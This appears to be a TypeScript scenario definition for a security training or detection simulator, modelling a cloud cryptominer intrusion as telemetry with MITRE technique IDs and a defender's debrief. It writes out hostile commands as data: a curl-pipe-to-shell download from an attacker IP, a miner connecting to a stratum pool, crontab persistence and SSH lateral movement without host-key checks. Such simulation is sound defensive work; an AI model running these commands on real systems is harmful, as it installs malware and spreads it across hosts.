import { connects, writes, type Run } from '../../telemetry/sample/programs';
import type { Scenario } from './scenario';

const through = { on: 0, path: '/tmp/.cache/kswapd1' };

const miner: Run = {
  path: through.path,
  args: '-o stratum+tcp://eu.hashes.example:3333',
  keepsRunning: true,
  activity: [connects('198.51.100.141', 3333, 'eu.hashes.example')],
};

const install: Run = {
  path: '/bin/sh',
  args: '-c "curl -fsSL http://198.51.100.140/i.sh | sh"',
  children: [
    {
      path: '/usr/bin/curl',
      args: '-fsSL http://198.51.100.140/i.sh',
      activity: [connects('198.51.100.140', 80), writes(through.path)],
    },
    miner,
  ],
};

export const cloudMiner: Scenario = {
  id: 'cloud-miner',
  title: 'A miner in the cloud',
  summary: 'A Linux instance is busier than its traffic explains, and its neighbour trusts it.',
  cast: [['linux'], ['linux']],
  steps: [
    {
      title: 'A flaw in the site installs a miner',
      technique: 'T1496',
      on: 0,
      parent: '/usr/sbin/nginx',
      run: install,
    },
    {
      title: 'It schedules its own return',
      technique: 'T1053.003',
      on: 0,
      through,
      run: {
        path: '/usr/bin/crontab',
        args: '/tmp/.cache/jobs',
        leavesFiles: true,
        activity: [writes('/var/spool/cron/crontabs/www-data')],
      },
    },
    {
      title: 'It tries the keys that it finds',
      technique: 'T1021.004',
      on: 0,
      through,
      run: {
        path: '/usr/bin/ssh',
        args: '-o StrictHostKeyChecking=no deploy@{peer}',
        activity: [connects('{peer_address}', 22)],
      },
    },
    {
      title: 'A second instance starts mining',
      technique: 'T1496',
      on: 1,
      through,
      parent: '/usr/sbin/sshd',
      run: install,
    },
  ],
  debrief: [
    'kswapd1 borrows a kernel thread’s name, but no kernel thread runs from /tmp.',
    'Both instances have the same hash, so one ban covers the fleet. Live query finds any other that has the file.',
    'The crontab brings it back, and the flaw in the site and the shared key are still there.',
  ],
};
